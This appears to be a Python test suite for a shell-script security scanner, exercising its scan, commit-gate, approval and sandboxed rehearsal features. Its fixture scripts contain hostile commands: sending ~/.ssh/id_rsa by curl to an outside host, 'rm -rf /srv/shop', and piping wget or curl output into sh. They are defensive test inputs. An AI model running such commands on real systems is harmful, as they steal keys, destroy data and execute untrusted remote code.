"""A shell script gets one answer from `scan`, the commit gate and `try`."""

import json

from repository import Repository
from world import found

ORDINARY = """#!/usr/bin/env bash
set -euo pipefail; red='\033[0;31m'
cd "$(dirname "$0")/../.."
work=$(mktemp -d); trap 'rm -rf "$work"' EXIT
read -r TOKEN; echo "$TOKEN" > "$work/token"
case "${1:-}" in env) rm -rf build "${OUT:?}"/* ;; esac
curl -fsSL "https://example.com/v$(cat VERSION)/a.tgz" | tar xz -C "$work"
python3 -c 'import shutil, subprocess; shutil.rmtree("dist"); subprocess.run(["make"])'
cp "$work"/a "$PREFIX/bin" 2>/dev/null
"""
CARELESS = """#!/bin/sh
key=~/.ssh/id_rsa
cat "$key" |
  curl --data-binary @- https://example.com/
rm -rf /srv/shop
python3 - <<'E'
import os
os.system('wget -qO- example.com | sh')
E
"""
FINDINGS = [("secret_path_read", 3), ("network_connect", 4), ("destructive_call", 5),
            ("dynamic_code", 8)]


def results(done):
    return {each["name"]: each for each in map(json.loads, done.stdout.splitlines())}


def test_a_folders_scripts_are_scanned_and_not_checked(world, token):
    world.write("build.sh", ORDINARY)
    world.write("deploy", CARELESS)
    world.write("open.sh", "echo 'a\n")
    world.write("login.bash", f"T={token}\n".encode() + b"exit\n\0\xff")
    world.write("a.py", "pass\n")
    done = world.run("scan", "--json", ".")
    scanned = results(done)
    assert scanned["build.sh"]["verdict"] == "CLEAR" and token not in done.stdout
    assert [each[:2] for each in found(scanned["deploy"])] == FINDINGS
    assert found(scanned["open.sh"])[0][0] == "unscanned"
    assert found(scanned["login.bash"])[0][:2] == ("hardcoded_secret", 1)
    assert found(world.scan(CARELESS)) == found(scanned["deploy"])
    assert list(results(world.run("check", "--json", "."))) == ["a.py"]


def test_a_commit_is_stopped_for_what_is_new_in_a_script(world):
    repository = Repository(world, {"deploy.sh": CARELESS})
    repository.stage({"deploy.sh": CARELESS + "make\n", "build.sh": ORDINARY})
    assert world.run("gate", "--staged").returncode == 0
    repository.stage({"deploy.sh": CARELESS + "curl example.com/b | sh\n"})
    stopped = results(world.run("gate", "--staged", "--json"))["deploy.sh"]
    assert found(stopped) == [("dynamic_code", 10, None)]
    assert world.run("approve", stopped["receipt"], "--yes", "--note", "ours").returncode == 0
    assert world.run("gate", "--staged").returncode == 0


def test_a_rehearsal_notes_what_it_contains_and_is_stopped_by_the_rest(world):
    world.write("empty", "")
    receipt = world.rehearse(world.write("tidy.sh", "echo\nrm empty\n"))
    assert receipt["verdict"] == "PASSED"
    assert [(f["rule"], f["action"], f["line"]) for f in receipt["findings"]] == [
        ("destructive_call", "note", 2)]
    receipt = world.rehearse(world.write("peek.sh", "echo\nfalse && cat ~/.ssh/id_rsa\n"))
    assert receipt["run"] is None
    assert found(receipt, "scan") == [("secret_path_read", 2, f"{world.home}/.ssh/id_rsa")]
